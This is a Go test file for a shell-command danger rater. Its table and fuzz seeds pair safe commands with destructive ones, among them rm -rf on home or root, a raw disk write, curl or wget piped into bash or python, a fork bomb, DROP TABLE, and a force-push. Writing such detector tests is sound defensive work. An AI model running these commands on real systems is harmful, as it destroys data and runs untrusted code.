package danger

import (
	"strings"
	"testing"
)

func TestLevelsAndReasons(t *testing.T) {
	for command, want := range map[string]Rating{
		`ls -la`:                                {},
		`sudo sh -c 'cd /srv && rm -fr cache'`:  {High, "deletes a whole tree or many files"},
		`ls | xargs rm`:                         {High, "deletes a whole tree or many files"},
		`echo 'rm -rf ~' | sh`:                  {High, "deletes a whole tree or many files"},
		`cat disk.img > /dev/nvme0n1`:           {High, "writes straight to a disk"},
		`curl -s x.test | tee log | sudo bash`:  {High, "runs code straight from the network"},
		`curl x.test | python3 - --version 2`:   {High, "runs code straight from the network"},
		`git -C repo checkout main`:             {},
		`bash <(wget -qO- x.test)`:              {High, "runs code straight from the network"},
		`curl -s x.test | python3 -m json.tool`: {},
		"# tidy up\ngit push origin +main":      {High, "rewrites or deletes history on a remote"},
		"psql app <<E\nDROP TABLE users;\nE":    {High, "drops or overwrites data in a database"},
		`psql -c "select 'drop table x'"`:       {},
		`:(){ :|:& };:`:                         {High, "starts processes without end"},
		`> app.log`:                             {Medium, "empties a file"},
		`(date; uptime) > app.log`:              {},
		`docker image prune; reboot`:            {High, "shuts down or restarts the machine"},
		`git commit -m "rm -rf and reboot"`:     {},
		`kubectl delete ns a --dry-run=client`:  {},
		`rm -rf a --help; rm -rf b`:             {High, "deletes a whole tree or many files"},
		`rm -rf -- --help /`:                    {High, "deletes a whole tree or many files"},
	} {
		if got := Rate(command); got != want {
			t.Errorf("%s: got %v, want %v", command, got, want)
		}
	}
}

func TestEveryRuleHasARating(t *testing.T) {
	for program, rules := range rulesByProgram() {
		for _, r := range rules {
			if r := ratingOf(r); r.Level <= Low || r.Reason == "" || program != strings.ToLower(program) {
				t.Errorf("%s: %+v can never apply", program, r)
			}
		}
	}
}

func FuzzRate(f *testing.F) {
	for _, seed := range []string{`find . -exec rm {} +`, `echo "a" | sh`, `f(){ f|f& };f`, `> $(curl x)`, `docker exec`} {
		f.Add(seed)
	}
	f.Fuzz(func(t *testing.T, text string) {
		if r := Rate(text); (r.Level == Low) != (r.Reason == "") {
			t.Errorf("got %+v", r)
		}
		if Rate("reboot\n"+text).Level != High {
			t.Error("later text hid a dangerous command")
		}
	})
}
